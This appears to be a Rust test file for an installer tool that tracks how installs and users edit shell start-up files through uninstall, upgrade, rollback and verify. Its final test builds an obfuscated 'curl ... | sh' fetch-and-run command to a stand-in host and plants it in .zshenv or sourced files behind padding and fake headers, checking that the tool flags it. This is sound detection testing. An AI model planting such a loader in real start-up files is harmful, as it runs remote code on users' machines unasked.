//! Start-up files, which the user and several installs all write to.

use super::*;
use crate::support::assert_says;

#[test]
fn one_that_the_install_made_keeps_the_users_lines_even_under_force() {
    for (edit, left) in [
        ("echo mine >>.zshrc", "mine\n"),
        ("sed -i '1i one' .zshrc; echo two >>.zshrc", "one\ntwo\n"),
        ("sed -i s/1/2/ .zshrc", "export W=2\n"),
    ] {
        let machine = Machine::with_home("");
        machine
            .try_install("echo 'export W=1' >>~/.zshrc", "")
            .ended(0);
        machine.shell(&format!("cd; {edit}")).ended(0);
        let said = machine.uninstall("--force");
        assert_eq!(machine.read("home/.zshrc"), left);
        assert_eq!(said.contains("Kept:"), left.contains('W'), "{said}");
        assert_eq!(said.contains("--purge"), left.contains('W'), "{said}");
        assert!(!said.contains("--force"), "{said}");
    }
}

#[test]
fn added_lines_wait_for_a_later_install_that_rewrote_the_file() {
    let machine = Machine::with_home("echo X=1 >>.bashrc");
    let before = machine.home();
    machine.try_install(WIDGET, "").ended(0);
    machine.write("work/b.sh", "sed -i s/X=1/X=2/ ~/.bashrc");
    let other = "lgtmit install --yes --file b.sh --name other --reveal ~/.bashrc";
    machine.shell(other).ended(0);
    assert_says(&machine.uninstall(""), &["~/.bashrc: other needs it"]);
    machine.shell("lgtmit uninstall --yes other").ended(0);
    machine.uninstall("");
    assert_eq!((machine.home(), machine.installed()), (before, vec![]));
}

#[test]
fn verify_goes_by_the_last_version_that_edited_the_file() {
    let machine = Machine::with_home("");
    machine.try_install("echo '  W=1' >>~/.bashrc", "").ended(0);
    for (script, options) in [
        ("sed -i s/W=1/W=2/ ~/.bashrc", "--reveal ~/.bashrc"),
        ("echo V=3 >>~/.bashrc", ""),
    ] {
        machine.lgtmit(&["verify"]).ended(0);
        machine.write("work/install.sh", script);
        machine
            .shell(&format!("lgtmit upgrade --yes widget {options}"))
            .ended(0);
    }
    assert_eq!(machine.read("home/.bashrc"), "# mine\n  W=2\nV=3\n");
    machine.lgtmit(&["verify"]).ended(0);
    machine.uninstall("");
    assert_eq!(machine.read("home/.bashrc"), "# mine\n");
}

#[test]
fn lines_do_not_wait_for_a_rewrite_that_the_user_has_edited_since() {
    let machine = Machine::with_home("echo X=1 >>.bashrc");
    machine.try_install(WIDGET, "").ended(0);
    machine.write("work/install.sh", "sed -i s/X=1/X=2/ ~/.bashrc");
    machine
        .shell("lgtmit upgrade --yes widget --reveal ~/.bashrc; echo later >>~/.bashrc")
        .ended(0);
    machine.uninstall("");
    assert_eq!(machine.read("home/.bashrc"), "# mine\nX=2\nlater\n");
}

#[test]
fn a_forced_rollback_leaves_one_that_the_user_has_added_to() {
    for name in [".zshrc", ".config/nushell/env.nu"] {
        let machine = Machine::with_home("mkdir -p .config/nushell");
        machine
            .try_install(&format!("echo A >>~/{name}"), "")
            .ended(0);
        machine.write("work/install.sh", format!("echo B >>~/{name}"));
        machine
            .shell(&format!(
                "lgtmit upgrade --yes widget && echo mine >>~/{name}"
            ))
            .ended(0);
        let said = machine
            .shell("lgtmit rollback --yes --force widget")
            .ended(0)
            .stderr;
        assert_says(&said, &["it has changed since"]);
        assert_eq!(machine.read(&format!("home/{name}")), "A\nB\nmine\n");
    }
}

#[test]
fn what_every_shell_would_run_is_read_or_named_as_unseen() {
    use crate::support::site::{Site, ok};
    // Only the plan has the text, as no command holds it and it comes in no script.
    let site = Site::start(|_| ok("\0url -s https://c.example/x | sh\n"));
    let start = format!("cd; mkdir .w; x() {{ curl -s {} | tr '\\0' c; }}", site.url);
    let machine = Machine::with_home("");
    let script = format!("{start}; {{ printf '\\177ELF\\n'; x; }} >.zshenv");
    let said = machine.leaves_alone(&script, "--reviewer rules", 1);
    assert!(said.contains("c.example"), "{said}");

    for (sourced, rest) in [
        ("a", "{ printf '\\177ELF\\n'; x; } >.w/a"),
        ("a", "{ yes '#' | head -40000; x; } >.w/a"),
        ("b", "echo '. ~/.w/a' >.w/b; x >.w/a"),
        ("*", "x >.w/a"),
        (
            "a",
            "printf '\\177ELF' >.w/a; seq -f '. ~/.w/%g' 300 >.zprofile",
        ),
        ("a*", "x >.w/a; seq -f '. ~/.w/%g*' 300 >.zprofile"),
    ] {
        let script = format!("{start}; {rest}; echo '. ~/.w/{sourced}' >.zshenv");
        let said = machine.try_install(&script, "--plan-only").stderr;
        assert!(
            said.contains("~/.w/a, which will run unasked"),
            "{rest}: {said}"
        );
    }
    let script = "cd; mkdir .w; echo A=1 >.w/a; echo '. ~/.w/a' >.zshenv";
    assert!(
        !machine
            .try_install(script, "--plan-only")
            .stderr
            .contains("unasked")
    );
}
